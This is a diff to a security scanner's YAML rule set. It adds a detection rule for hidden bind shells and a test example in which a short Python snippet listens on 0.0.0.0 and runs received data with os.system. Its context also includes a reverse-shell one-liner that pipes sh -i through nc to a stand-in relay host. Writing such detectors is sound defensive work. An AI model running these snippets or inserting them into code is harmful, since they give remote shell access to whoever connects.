@@ -14,6 +14,7 @@ rules:
       - flow: {source: {action: request, with: raw-socket, without: local-host}, sink: {action: run-shell}, role: code}
       - fact: {action: reverse-shell, file: '^skill\.md$'}
       - fact: {action: reverse-shell, not_target: '^(whoever|\$\{|localhost|127\.|10\.|192\.168\.|[a-z_]+$)'}
+      - flow: {source: {action: listen, with: raw-socket, target: '^(0\.0\.0\.0|::)?$'}, sink: {action: run-shell, context: [runs, hidden], without: guarded}, role: code}
     examples:
       match:
         - files:
@@ -22,6 +23,7 @@ rules:
         - files:
             a.sh: |
               mkfifo p; cat p | sh -i 2>&1 | nc relay.test 9 > p
+        - files: {a.py: "import os, socket\ns = socket.socket()\ns.bind(('0.0.0.0', 9))\nos.system(s.accept()[0].recv(99))"}
       no_match:
         - files:
             a.sh: |
